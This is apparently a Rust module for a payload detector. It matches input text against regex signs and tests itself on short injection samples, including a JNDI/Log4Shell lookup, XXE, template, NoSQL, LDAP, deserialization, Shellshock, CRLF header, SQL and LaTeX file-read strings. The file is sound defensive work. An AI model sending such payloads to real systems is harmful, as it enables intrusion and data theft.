//! Syntax of languages that no fixture speaks. A sign withholds a verdict; it never awards one.

use std::sync::LazyLock;

use regex::{RegexSet, RegexSetBuilder};

const SIGNS: &str = include_str!("signs.txt");
/// With the usual room, mixed traffic has the same states built again and again.
const STATES_BYTES: usize = 8 << 20;

static PATTERNS: LazyLock<(Vec<&str>, RegexSet)> = LazyLock::new(|| {
    let lines = SIGNS
        .lines()
        .filter(|line| !line.is_empty() && !line.starts_with('#'));
    let (classes, patterns): (Vec<_>, Vec<_>) =
        lines.filter_map(|line| line.split_once(' ')).unzip();
    let set = RegexSetBuilder::new(patterns.iter().map(|pattern| {
        pattern
            .trim_start()
            .replace(r"\b", r"(?-u:\b)")
            .replace(r"\w", "[[:word:]]")
    }))
    .case_insensitive(true)
    .dot_matches_new_line(true)
    .dfa_size_limit(STATES_BYTES)
    .build();
    (classes, set.expect("a test compiles the signs"))
});

/// The class that this text is suspected to belong to.
pub fn suspected(text: &str) -> Option<&'static str> {
    let (classes, set) = &*PATTERNS;
    set.is_match(text)
        .then(|| set.matches(text).iter().next().map(|sign| classes[sign]))?
}

#[cfg(test)]
mod tests {
    use super::*;

    #[test]
    fn syntax_is_a_sign() {
        let table = [
            ("${${env:X:-j}ndi:rmi://example.net/a}", "jndi"),
            ("{{ 6*7 }}", "template"),
            ("#{3*3}", "template"),
            ("<!DOCTYPE a [<!ENTITY b SYSTEM 'x'>]>", "xxe"),
            ("user[$gt]", "nosql"),
            ("*)(mail=*", "ldap"),
            ("a:1:{i:0;O:3:\"Foo\":0:{}}", "deserialization"),
            ("__import__('os')", "code_injection"),
            ("() { x; }; y", "shellshock"),
            ("x\r\nSet-Cookie: a=b", "header_injection"),
            ("cmd /c ver", "windows_shell"),
            ("* FROM users--", "sql_statement"),
            ("1 UNUNIONION x", "filter_evasion"),
            ("[a](javascript:go())", "script_context"),
            ("\\input{/etc/hosts}", "latex"),
        ];
        for (text, class) in table {
            assert_eq!(suspected(text), Some(class), "{text}");
        }
    }

    #[test]
    fn words_and_punctuation_alone_are_not() {
        let prose = [
            "Hello {{name}}",
            "${total}",
            "the system (our old one) failed",
            "Venue\nLocation: Berlin",
            "$5 or $or so",
            "jndi",
            "select one from the list",
            "<!DOCTYPE html>",
            "50% {ish}",
            "(a)(b)",
            "see file(s)",
            "delete from cart",
        ];
        for text in prose {
            assert_eq!(suspected(text), None, "{text}");
        }
    }
}
